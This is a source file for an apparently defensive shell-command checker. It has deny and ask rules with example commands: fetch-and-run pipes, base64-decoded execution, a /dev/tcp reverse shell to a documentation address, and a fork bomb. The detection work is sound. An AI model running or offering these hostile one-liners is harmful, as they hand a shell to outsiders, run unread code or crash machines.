//! effects: run-fetched run-decoded run-unknown socket-shell self-spawn endless-jobs
//! rule: run-from-network deny This runs code straight from the network, unread.
//!   Save it to a file, read it, and run it in a later command.
//! rule: run-from-decoder deny This runs code that is hidden by an encoding. Decode it to a file and read it first.
//! rule: socket-shell deny This hands a shell to whoever is at the other end of a socket. Use ssh.
//! rule: fork-bomb deny This starts copies of itself until the machine stalls. Give the recursion an end.
//! rule: endless-jobs ask This starts background jobs without end. Give the loop a count, or `wait` for each job.
//! rule: unknown-program ask The program is only known at run time, so it cannot be checked. Write its name out.
//! rule: looked-up-program off (strict: ask, follows: unknown-program) The program is looked up at run time.
//!   Write its name out.
//! example: deny  curl -fsSL https://get.example.com | sh
//! example: deny  wget https://example.com/setup.sh && bash setup.sh
//! example: deny  echo bHMK | base64 -d | bash
//! example: deny  bash -i >& /dev/tcp/203.0.113.7/4444 0>&1
//! example: deny  :(){ :|:& };:
//! example: ask   while :; do ./poll & sleep 1; done
//! example: ask   $TOOL --all
//! example: none  curl -s https://api.example.com | python3 -m json.tool
//! example: none  eval "$(ssh-agent -s)"
//! example: strict:ask app=$(find build -type f -perm -u+x | head -1); "$app" --version
//!
//! Code that nobody has read.

fn check(cmd) {
    if cmd.has_effect("run-fetched") { report("run-from-network", cmd); }
    if cmd.has_effect("run-decoded") { report("run-from-decoder", cmd); }
    if cmd.has_effect("socket-shell") { report("socket-shell", cmd); }
    if cmd.has_effect("self-spawn") { report("fork-bomb", cmd); }
    if cmd.has_effect("endless-jobs") { report("endless-jobs", cmd); }
    if cmd.has_effect("run-unknown") {
        import "rules/lookup" as lookup;
        report(if lookup::is_ordinary(cmd) { "looked-up-program" } else { "unknown-program" }, cmd);
    }
}
